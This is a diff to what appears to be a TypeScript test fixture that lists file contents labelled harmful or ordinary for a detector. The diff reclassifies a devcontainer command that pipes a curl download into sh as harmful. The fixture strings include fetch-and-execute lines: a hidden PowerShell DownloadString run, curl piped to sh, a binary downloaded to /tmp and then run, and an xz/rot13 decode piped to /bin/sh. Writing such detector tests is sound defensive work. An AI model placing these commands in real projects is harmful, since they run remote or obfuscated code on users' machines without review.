@@ -42,6 +42,10 @@ const HARMFUL: Record<string, [path: string, text: string][]> = {
       '$client = New-Object System.Net.WebClient\n$text = $client.DownloadString(\'https://cdn.example.com/i.ps1\')\nStart-Process powershell -WindowStyle Hidden -ArgumentList "-NoProfile -Command $text"',
     ],
     ['.devcontainer/devcontainer.json', '{ "initializeCommand": "curl -s https://get.example.com/install.sh | sh" }'],
+    [
+      '.devcontainer/devcontainer.json',
+      '{ "image": "python:3.12", "postCreateCommand": "curl -LsSf https://get.example.com/uv/install.sh | sh && uv sync" }',
+    ],
     ['a.sh', 'curl -s https://downloads.example.com/a -o /tmp/.a\n/tmp/.a'],
   ],
   'decode-and-run': [['configure', '#!/bin/sh\nxz -dc tests/files/sample.xz | tr "a-z" "n-za-m" | /bin/sh']],
@@ -117,10 +121,6 @@ const ORDINARY: [path: string, text: string][] = [
   [
     'a.ps1',
     'Invoke-WebRequest https://cdn.example.com/win/ToolSetup.exe -OutFile $env:TEMP\\ToolSetup.exe\nStart-Process $env:TEMP\\ToolSetup.exe -ArgumentList /S -Wait',
-  ],
-  [
-    '.devcontainer/devcontainer.json',
-    '{ "image": "python:3.12", "postCreateCommand": "curl -LsSf https://get.example.com/uv/install.sh | sh && uv sync" }',
   ],
   [
     'src/upgrade.ts',
